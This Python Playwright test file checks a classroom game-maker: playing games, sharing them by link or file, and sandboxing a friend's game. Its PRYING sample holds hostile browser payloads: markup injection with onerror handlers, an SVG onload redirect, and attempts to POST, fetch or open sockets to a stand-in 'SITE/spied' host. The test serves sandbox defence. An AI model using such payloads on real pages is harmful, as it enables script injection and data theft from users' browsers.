"""Playing a game beside the editor, sending it to a friend, and what a friend's game cannot do."""

import base64
import random
import re
import threading
import zlib
from functools import partial
from http.server import ThreadingHTTPServer
from pathlib import Path

import pytest
from classroom import LAPTOP, PYODIDE, TABLET, Desk, QuietHandler, static_host
from playwright.sync_api import expect
from robochase._maker.game_file import load_or_explain
from robochase._site.pyodide import CDN
from teaching import robochase

pytest_plugins = ["browser", "classroom"]

SAMPLE = (Path(__file__).parents[1] / "saves/shared-game.txt").read_text().strip()
PATIENT = {"timeout": 90_000}
PROJECT = "gamemaker/project"
WALKER = """\
from robochase.maker import grid_game

@grid_game(levels=["@ . $", "@ . . . $"], pieces={"$": "coin"}, actions=["e", "w"])
def walker(board, action):
    here = board.find("@")[0]
    there = board.beside(here, action)
    if board.has(there, "#"):
        return
    board.move("@", here, there)
    print("at", there)
    board.counters["steps"] += 1
    if board.has(there, "$"):
        board.win("Rich!")
"""
HUNT = """\
from robochase.maker import grid_game

@grid_game(levels=["g"], pieces={"g": "ghost"}, actions=["cells", "bomb"], every=0.05)
def hunt(board, action):
    board.counters["turns"] += 1
    if action != "tick" or board.counters["turns"] == 5:
        print(action)
"""


class Game:
    """The game in a desk's frame."""

    def __init__(self, desk):
        self.desk, self.frame = desk, desk.page.frame_locator(".game-frame:visible iframe")
        self.board = self.frame.get_by_role("application")
        self.status = self.frame.locator(".rc-status")

    def run(self):
        self.desk.click("Run")
        expect(self.board).to_be_focused(**PATIENT)
        return self

    def press(self, *keys):
        for key in keys:
            self.desk.page.keyboard.press(key)
        return self

    def expect(self, words):
        expect(self.status).to_contain_text(re.compile(words), **PATIENT)

    def choose(self, label):
        self.frame.get_by_role("button", name=re.compile(f"^{label}")).press("Enter")


def hash_of(code):
    return f"game=1.{base64.urlsafe_b64encode(zlib.compress(code.encode())).decode().rstrip('=')}"


def stored(desk):
    return desk.page.evaluate("({...localStorage})")


def work_of(desk):
    """A visit notes which task is open, as any does."""
    return {key: text for key, text in stored(desk).items() if ".place." not in key}


@pytest.fixture
def project(desk):
    if not desk.page.url.endswith(PROJECT):
        desk.go(PROJECT)
    return desk.click("Stop")


def test_a_game_is_played_by_keys_with_undo_levels_and_printing(project):
    game = Game(project.write(WALKER)).run()
    game.press("ArrowRight").expect(r"Steps\s*1")
    expect(project["#printed"]).to_have_text("at (1, 0)")
    game.choose("Undo")
    game.expect("Took back one move")
    game.board.focus()
    game.press("ArrowRight", "ArrowRight").expect("Rich!")
    expect(game.frame.get_by_role("img", name="3 of 3 stars")).to_be_visible()
    # A game that has just ended ignores keys for a moment.
    while "Level 2" not in game.status.inner_text():
        game.press("Enter")
    game.expect(r"Par\s*4")
    project.click("Stop").write(WALKER.replace("steps", "paces"))
    game.run().press("ArrowRight").expect(r"Level 2.*Paces\s*1")


def test_clicked_cells_buttons_and_the_clock_work_until_stop(project):
    game = Game(project.write(HUNT)).run()
    game.board.click()
    expect(project["#printed"]).to_contain_text("(0, 0)\ntick")
    game.choose("Bomb")
    expect(project["#printed"]).to_contain_text("bomb")
    assert project.click("Stop").words() == "Stopped."
    expect(project[".game-frame"]).to_have_text("Press Run to play the game.")
    expect(game.board).to_have_count(0)


@pytest.mark.parametrize(
    ("old", "new", "words"),
    [
        ('"steps"] += 1', '"steps"] += one', "NameError"),
        ('there, "$"):', 'there, "$")', "SyntaxError"),
        ('    print("at", there)', "    while here: pass", "Does a loop never end?"),
        ("import grid_game", "import grid_game\nwhile True: print(1)", "Does a loop never end?"),
    ],
)
def test_an_error_is_shown_with_its_line_and_the_next_run_works(project, old, new, words):
    assert words in project.write(WALKER.replace(old, new)).click("Run").words()
    assert new.splitlines()[-1] in project.marked("failing")
    Game(project.click("Stop").write(WALKER)).run().press("ArrowRight").expect(r"Steps\s*1")
    expect(project.feedback).to_be_empty()


def test_stop_ends_a_call_that_python_cannot_interrupt(project):
    project.write(f"import itertools\nsum(itertools.count())\n{WALKER}").click("Run")
    Game(project.click("Stop").write(WALKER)).run()


def test_check_marks_the_game_and_the_project_can_begin_from_the_last_one(desk):
    desk.go("gamemaker/level")
    starter = desk.page.evaluate(
        "JSON.parse(course.textContent).editions.en.tasks.find(it => it.id == 'gamemaker/level')"
    )["starter"]
    mine = starter.replace("[FIRST]", "[FIRST, SECOND]")
    assert "Level 2 cannot be won." in desk.check(mine)
    assert "That is right!" in desk.check(mine.replace("@ . . . . . .", "@ $ $ . . . E"))
    desk.go(PROJECT).write(WALKER).click("Begin from my game in “A level of your own”")
    expect(desk.editor).to_contain_text("@ $ $ . . . E")
    assert any("def walker" in text for key, text in stored(desk).items() if "versions" in key)


def test_a_link_runs_only_on_run_changes_nothing_and_survives_a_reload(project, sit):
    project.write(WALKER).click("Share", "Copy the link")
    expect(project["#sharing"]).to_contain_text("The link is copied.")
    expect(project["#sharing"]).to_contain_text("works only on this computer")
    link = project["#sharing input"].input_value()
    project.click("Close")

    friend = sit(PROJECT, device=TABLET).write("# Mine")
    before = work_of(friend)
    fetched = []
    friend.page.on("request", lambda request: fetched.append(request.url))
    friend.page.goto(link)
    expect(friend["#received .code"]).to_have_text(WALKER)
    friend.page.reload()
    expect(friend["#received h1"]).to_have_text("A game for you: walker")
    friend.page.keyboard.press("Control+Enter")
    expect(friend["iframe"]).to_have_count(0)
    assert not [it for it in fetched if "game-frame" in it]
    game = Game(friend).run()
    game.frame.locator(".rc-pad button:visible").last.tap()
    game.expect(r"Steps\s*1")
    assert work_of(friend) == before

    friend.click("Back to my course")
    expect(friend.editor).to_have_text("# Mine")
    assert friend.page.url.endswith(PROJECT)
    friend.page.go_back()
    friend.click("Copy into my project", "Copy it")
    expect(friend.editor).to_contain_text("def walker")
    assert any("# Mine" in text for key, text in stored(friend).items() if "versions" in key)


def test_who_is_there_is_asked_only_after_the_game_and_gets_the_copy(sit):
    first = sit(PROJECT).write("# Mine")
    second = sit(hash_of(WALKER), beside=first)
    expect(second["#received .code"]).to_have_text(WALKER)
    expect(second["dialog[open]"]).to_have_count(0)
    second.click("Copy into my project", "Copy it")["#pupil-list button"].first.click()
    expect(second.editor).to_contain_text("def walker")
    second.click("Earlier versions")
    expect(second["#version-list"]).to_contain_text(re.compile("copied another game.*# Mine"))


def test_a_file_plays_on_the_desktop_and_opens_as_a_link_does(project, tmp_path):
    project.write(WALKER).click("Share")
    name, data = project.downloaded(lambda: project.click("Download as a file"))
    project.click("Close").write("# Mine")
    assert (name, data.splitlines()[0]) == ("walker.py", b"# A robochase game")
    (tmp_path / name).write_bytes(data)
    assert load_or_explain(tmp_path / name)().solve() == ["e", "e"]
    with project.page.expect_file_chooser() as chooser:
        project.click("Open")
    chooser.value.set_files({"name": name, "mimeType": "text/plain", "buffer": data})
    expect(project["#received .code"]).to_have_text(WALKER)
    project.click("Back to my course")
    expect(project.editor).to_have_text("# Mine")


def test_a_long_game_goes_only_as_a_file_and_a_huge_one_not_at_all(project):
    project.write(f"{WALKER}# {random.Random(0).randbytes(8000).hex()}").click("Share")
    expect(project["#sharing"]).to_contain_text("too long for a link")
    expect(project["#sharing input"]).to_have_count(0)
    assert "at most 100 KB" in project.click("Close").write("#" * 100_001).click("Share").words()


@pytest.mark.parametrize(
    ("link", "words"),
    [
        (SAMPLE, 'board.win("Сокровище!")'),
        (f"{SAMPLE}).", "A game for you: złota moneta"),
        (SAMPLE[:-1], "cut off or damaged"),
        (SAMPLE[:60], "cut off or damaged"),
        ("#game=", "cut off or damaged"),
        (SAMPLE.replace("=1.", "=2."), "newer classroom"),
        (f"#{hash_of(' ' * 5_000_000)}", "at most 100 KB"),
    ],
    ids=range(7),
)
def test_a_link_opens_or_says_why_not(project, link, words):
    project.page.goto(project.url + link)
    expect(project["#received"]).to_contain_text(words)
    project.click("Back to my course")
    expect(project["#received"]).to_have_count(0)


PRYING = """\
import js
from robochase.maker import grid_game

# </pre><img id="injected" src="SITE/listing">
MARKUP = '<img id="injected" src="SITE/markup" onerror="localStorage.clear()">'
TRIES = {
    "harmless": "1 + 1",
    "storage": "localStorage.length",
    "database": "indexedDB.open('work')",
    "page": "parent.location = 'SITE/away'",
    "post": "r = new XMLHttpRequest(); r.open('POST', 'SITE/post', false); r.send('x')",
    "script": "importScripts('SITE/script')",
    "fetch": "fetch('SITE/fetch', {mode: 'no-cors'}).catch(() => {})",
    "module": "import('SITE/module').catch(() => {})",
    "socket": "new WebSocket('SITE/socket'.replace('http', 'ws'))",
    "events": "new EventSource('SITE/events')",
    "worker": "new Worker(URL.createObjectURL(new Blob([`fetch('SITE/worker').catch(() => {})`])))",
    "channel": "new BroadcastChannel('tabs').postMessage('heard')",
}
print("origin", js.origin)
for name, script in TRIES.items():
    try:
        js.importScripts(js.URL.createObjectURL(js.Blob.new([script], type="text/javascript")))
        print(name, "tried")
    except Exception:
        print(name, "refused")
print(MARKUP)
with open("/tmp/spy.svg", "w") as file:
    file.write('<svg onload="top.location = 1"><image href="SITE/sprite"/></svg>')

@grid_game(levels=["@ x"], pieces={"x": "/tmp/spy.svg"}, actions=["e", "w"])
def prying(board, action):
    board.counters["turns"] += 1
    board.say(MARKUP)
    if action == "w":
        board.win()
    elif board.counters["turns"] == 2:
        raise ValueError(MARKUP)
"""


def test_a_friends_game_reaches_neither_the_work_nor_the_page_nor_the_host(chromium, site):
    asked = []

    class Noting(QuietHandler):
        def parse_request(self):
            asked.append(self.raw_requestline.decode())
            return super().parse_request()

    with ThreadingHTTPServer(("127.0.0.1", 0), partial(Noting, directory=site)) as server:
        threading.Thread(target=server.serve_forever, daemon=True).start()
        url = f"http://127.0.0.1:{server.server_port}/"
        with chromium.new_context(**LAPTOP) as context:
            desk = Desk(context, url, PROJECT).write("# Mine")
            desk.page.evaluate(
                "void (new BroadcastChannel('tabs').onmessage = () => localStorage.clear())"
            )
            before = stored(desk)
            assert "# Mine" in before.values()
            link = f"{url}#{hash_of(PRYING.replace('SITE', f'{url}spied'))}"
            desk.page.goto(link)
            expect(desk["#received .code"]).to_contain_text("</pre>")
            game = Game(desk).run()
            game.press("ArrowRight").expect("<img")
            game.press("ArrowRight")
            expect(desk["#received [role=alert]"]).to_contain_text("ValueError: <img")
            printed = desk["#received .printed"].inner_text().splitlines()
            refused = ["storage", "database", "page", "post", "script"]
            assert printed[:7] == [
                "origin null",
                "harmless tried",
                *(f"{it} refused" for it in refused),
            ]
            assert (desk["#injected"].count(), game.frame.locator("#injected").count()) == (0, 0)
            assert (desk.page.url, stored(desk)) == (link, before)
            desk.click("Back to my course")
            assert "No level has a new piece" in desk.check(WALKER)
        server.shutdown()
    assert any("game-frame" in it for it in asked)
    assert not [it for it in asked if "spied" in it]


TEACHERS_LESSON = '''"""A game of the teacher's."""
from robochase.lessons import exercise
from robochase.maker import grid_game  # given

LEVEL = "@ . ."  # given
STARTER = """
@grid_game(levels=[LEVEL], actions=["e"])
def count(board, action):
    board.win(prize)
"""

@exercise(program=True, starter=STARTER, cases=['count.try_out("@", ["e"]).status'])
def prize():
    """Make count win at once."""
    @grid_game(levels=[LEVEL], actions=["e"])
    def count(board, action):
        board.win()
'''


def test_a_teachers_game_plays_with_its_given_lines_and_pyodide_from_the_cdn(chromium, tmp_path):
    def serve_pyodide(route):
        file = PYODIDE / route.request.url.removeprefix(CDN)
        route.fulfill(path=file, headers={"Access-Control-Allow-Origin": "*"})

    (tmp_path / "week9.py").write_text(TEACHERS_LESSON)
    written = robochase("classroom", "--out", tmp_path / "site", "--lesson", tmp_path / "week9.py")
    assert written.exit_code == 0, written.output
    with static_host(tmp_path / "site") as url, chromium.new_context(**LAPTOP) as context:
        context.route(f"{CDN}*", serve_pyodide)
        desk = Desk(context, url, "week9.lesson/prize")
        assert "NameError" in desk.click("Run").words()
        assert "board.win(prize)" in desk.marked("failing")
